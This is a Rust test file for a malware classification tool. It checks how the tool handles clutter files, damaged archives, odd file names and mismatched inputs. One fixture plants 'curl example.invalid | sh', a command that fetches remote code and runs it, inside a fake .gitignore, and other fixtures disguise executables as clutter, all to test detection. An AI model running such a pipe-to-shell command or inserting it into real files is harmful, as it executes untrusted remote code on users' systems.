//! No file of a queue vanishes.

use std::io::Write;
use std::process::Stdio;

use serde_json::Value;

use super::corpus::{binary, filled};
use crate::sandbox::{Run, Sandbox};

fn trained() -> Sandbox {
    let sandbox = filled("bin", binary);
    sandbox.succeed("train samples --preset paper -o model");
    sandbox
}

fn names(run: &Run) -> Vec<String> {
    let mut names: Vec<_> = run.rows().iter().map(|row| row["sample"].clone()).collect();
    names.sort();
    names
}

#[test]
fn clutter_is_known_by_its_content_and_counted() {
    let sandbox = trained();
    let ini: Vec<u8> = "\u{feff}[.ShellClassInfo]\r\nIconIndex=3\r\n"
        .encode_utf16()
        .flat_map(u16::to_le_bytes)
        .collect();
    let compound = |stream: &str| {
        let mut file = b"\xd0\xcf\x11\xe0\xa1\xb1\x1a\xe1".to_vec();
        file.resize(512, 0);
        file.extend(stream.encode_utf16().flat_map(u16::to_le_bytes));
        file.resize(576, 0);
        file.extend([2 * stream.len() as u8 + 2, 0, 2, 1]);
        file.resize(1024, 0);
        file
    };
    let clutter: [(&str, &[u8]); 7] = [
        (".DS_Store", b"\0\0\0\x01Bud1\0\0"),
        (".git/HEAD", b"ref: refs/heads/main\n"),
        (".gitignore", b"# Built\n*.o\n"),
        ("._a.exe", b"\0\x05\x16\x07\0\x02"),
        ("Thumbs.db", &compound("Catalog")),
        ("__MACOSX/._b", b"\0\x05\x16\x07\0\x02"),
        ("desktop.ini", &ini),
    ];
    for (name, content) in clutter {
        sandbox.write(&format!("q/real/{name}"), content);
        sandbox.write(
            &format!("q/fake/{name}"),
            [b"MZ", &binary("Alder", 1)[..]].concat(),
        );
    }
    sandbox.write("q/macro/Thumbs.db", compound("WordDocument"));
    sandbox.write("q/script/.gitignore", "curl example.invalid | sh\n");
    let run = sandbox.succeed("classify model q --format csv");
    let fakes = clutter.map(|(name, _)| format!("q/fake/{name}"));
    let mut expected = [
        &fakes[..],
        &["q/macro/Thumbs.db".into(), "q/script/.gitignore".into()],
    ]
    .concat();
    expected.sort();
    assert_eq!(names(&run), expected);
    assert!(run.stderr.contains("skipped: 7"), "{}", run.stderr);
}

#[test]
fn a_damaged_file_is_in_json_json_lines_and_the_page() {
    let sandbox = trained();
    sandbox.write("q/good", binary("Alder", 12));
    sandbox.write("q/cut.zip", b"PK\x03\x04 and no more");
    let json = sandbox
        .run("classify model q --format json --html page.html")
        .json();
    let lines = sandbox.run("classify model q --format jsonl").stdout;
    let lines: Value = lines
        .lines()
        .map(|line| line.parse::<Value>().unwrap())
        .collect();
    for list in [json, lines] {
        let [verdict, damaged] = &list.as_array().unwrap()[..] else {
            panic!("{list}")
        };
        assert_eq!(
            [&damaged["sample"], &damaged["fault"]],
            ["q/cut.zip", "damaged"]
        );
        assert!(damaged["family"].is_null() && verdict.get("fault").is_none());
        assert!(
            verdict
                .as_object()
                .unwrap()
                .keys()
                .all(|key| damaged.get(key).is_some())
        );
    }
    let page = std::fs::read_to_string(sandbox.path("page.html")).unwrap();
    assert!(page.contains("q/cut.zip"));
    let known = sandbox.run("classify model q --only known --format json");
    assert!(!known.stdout.contains("cut.zip") && known.status == 1);
    let clusters = sandbox.run("cluster q --format json").json();
    assert_eq!(clusters["unreadable"][0]["name"], "q/cut.zip");
}

#[cfg(target_os = "linux")]
#[test]
fn odd_names_stay_distinct_on_their_way_from_classify_to_cluster() {
    let sandbox = trained();
    let odd: [&[u8]; 9] = [
        b"a\xe8",
        b"a\xe9",
        b"a<E9>",
        b"a",
        b"a ",
        b" a",
        b"a\nb",
        b"=a",
        "e\u{301}".as_bytes(),
    ];
    std::fs::create_dir(sandbox.path("q")).unwrap();
    let paths = odd.map(malcast_source::path_of_bytes);
    for (number, path) in paths.iter().enumerate() {
        std::fs::write(sandbox.path("q").join(path), binary("Alder", number as _)).unwrap();
    }
    let command = || {
        let mut command = sandbox.command();
        command.current_dir(sandbox.path("q"));
        command
    };
    let classify = |format| {
        Run::of(
            command()
                .args(["classify", "../model", "--format", format])
                .args(&paths),
        )
    };
    let mut expected = names(&classify("csv"));
    expected.dedup();
    assert_eq!(expected.len(), odd.len());
    for format in ["table", "csv", "json", "jsonl"] {
        let (reader, mut writer) = std::io::pipe().unwrap();
        writer
            .write_all(classify(format).stdout.as_bytes())
            .unwrap();
        drop(writer);
        let run = Run::of(
            command()
                .args(["cluster", "-", "--format", "csv"])
                .stdin(Stdio::from(reader)),
        );
        assert_eq!((names(&run), run.status), (expected.clone(), 0), "{format}");
    }
}

#[test]
fn a_table_that_lacks_most_of_the_models_columns_gets_no_verdicts() {
    let sandbox = Sandbox::new();
    sandbox.write(
        "t.csv",
        "id,family,a,b,c\n1,x,1,1,2\n2,x,2,1,1\n3,y,8,7,9\n4,y,9,8,7\n",
    );
    sandbox.write("new.csv", "id,a\n5,1\n");
    sandbox.succeed("train t.csv -o model");
    sandbox.refuse("classify model new.csv", "lacks 2 of the model's 3 columns");
}

#[test]
fn a_trace_that_is_declared_to_be_calls_is_not_judged_as_opcodes() {
    let sandbox = Sandbox::new();
    for number in 0..4 {
        sandbox.write(
            &format!("s/Alder/{number}.trace"),
            "mov add ".repeat(5 + number),
        );
        sandbox.write(
            &format!("s/Birch/{number}.trace"),
            "push pop ".repeat(5 + number),
        );
    }
    sandbox.succeed("train s -o model");
    sandbox.succeed("classify model s/Alder/0.trace");
    sandbox.refuse(
        "classify model s/Alder/0.trace --as calls",
        "the model knows only opcodes",
    );
}
